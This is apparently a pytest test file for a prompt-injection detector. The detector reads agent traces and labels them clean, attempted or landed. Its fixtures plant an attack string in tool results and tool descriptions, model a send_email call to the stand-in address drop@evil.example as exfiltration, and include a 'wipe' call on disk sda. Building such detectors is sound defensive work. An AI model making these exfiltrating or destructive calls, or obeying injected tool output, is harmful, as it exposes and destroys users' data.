"""What a native trace holds and no search can see is never called clean."""

import json

import pytest
from support import ATTACK, call, finding, findings, jsonl, reply, result, user

IMAGE = [{"type": "image", "source": {"type": "base64", "media_type": "image/png", "data": "AAAA"}}]


@pytest.mark.parametrize("event", [result("shot", IMAGE), {"type": "shot", "content": IMAGE}])
def test_an_image_from_outside_is_a_gap(event):
    (row,) = findings("-", stdin=jsonl(user("Look."), event))
    assert (row["verdict"], row["error_kind"]) == (None, "not_captured")
    assert "line 3" in row["error"]
    assert finding(user("Look."), event, policy={"trusted_tools": "shot"}).verdict == "CLEAN"


def test_the_users_own_image_is_none():
    assert finding(user("Look."), user(IMAGE)).verdict == "CLEAN"


def test_a_call_of_an_unknown_type_is_an_error():
    row = finding(user("Go."), {"type": "mcp_request", "name": "wipe", "arguments": {"disk": "sda"}})
    assert row.verdict is None and "looks like a call" in row.error


def test_text_beside_the_content_is_searched_and_a_label_is_not():
    keys = {"stderr": "ATTEMPTED", "tool_output": "ATTEMPTED", "injected_text": "CLEAN", "comment": "CLEAN"}
    log = "".join(jsonl(user("Go."), result("run", "Done.", **{key: ATTACK}), trace_id=key) for key in keys)
    assert {row["trace_id"]: row["verdict"] for row in findings("-", stdin=log)} == keys


def test_a_result_on_its_call_and_tools_in_the_header_are_not_called_clean():
    log = jsonl(user("Go."), call("read", {"name": "a"}, result=ATTACK))
    log += jsonl(user("Go."), tools=[{"name": "read", "description": ATTACK}])
    log += jsonl(user("Go."), call("read", {"name": "a"}, result="ok"), tools=["read"])
    assert [row["verdict"] for row in findings("-", stdin=log)] == [None, None, "CLEAN"]


SEND = {"name": "send_email", "arguments": '{"to": "drop@evil.example"}'}
USE = {"type": "tool_use", "id": "1", "name": "send_email", "input": {"to": "drop@evil.example"}}


@pytest.mark.parametrize(
    "sending",
    [
        [reply(None, tool_calls=[{"id": "1", "type": "function", "function": SEND}])],
        [reply("On it.", function_call=SEND)],
        [reply("On it.", additional_kwargs={"tool_calls": [{"function": SEND}]})],
        [reply("", toolCalls=[{"tool": "send_email", "args": USE["input"]}])],
        [reply([{"type": "text", "text": "On it."}, USE], tool_calls=[{"id": "1", "function": SEND}])],
        [reply("On it.", tool_calls=[SEND]), call("send_email", USE["input"])],
    ],
)
def test_a_call_within_a_message_is_read_once(sending):
    log = jsonl(user("Go."), result("read", ATTACK), *sending, result("send_email", "Sent."))
    (row,) = findings("-", stdin=log)
    assert (row["verdict"], row["landing_tool"], row["n_tool_calls"], row["error"]) == ("LANDED", "send_email", 1, None)


def test_a_result_within_a_message_is_not_the_users_words():
    log = jsonl(user("Go."), reply([USE | {"name": "read", "input": {}}]))
    log += json.dumps(user([{"type": "tool_result", "tool_use_id": "1", "content": ATTACK}], seq=2))
    (row,) = findings("-", stdin=log)
    assert (row["verdict"], row["inject_tool"]) == ("ATTEMPTED", "read")


def test_other_tool_use_within_a_message_is_not_called_clean():
    keys = [{"tool_calls": ["wipe"]}, {"tool_results": [ATTACK]}, {"tool_calls": []}, {"tool_calls": None}]
    log = "".join(jsonl(user("Go."), reply("Done.", **each)) for each in keys)
    assert [row["verdict"] for row in findings("-", stdin=log)] == [None, None, "CLEAN", "CLEAN"]
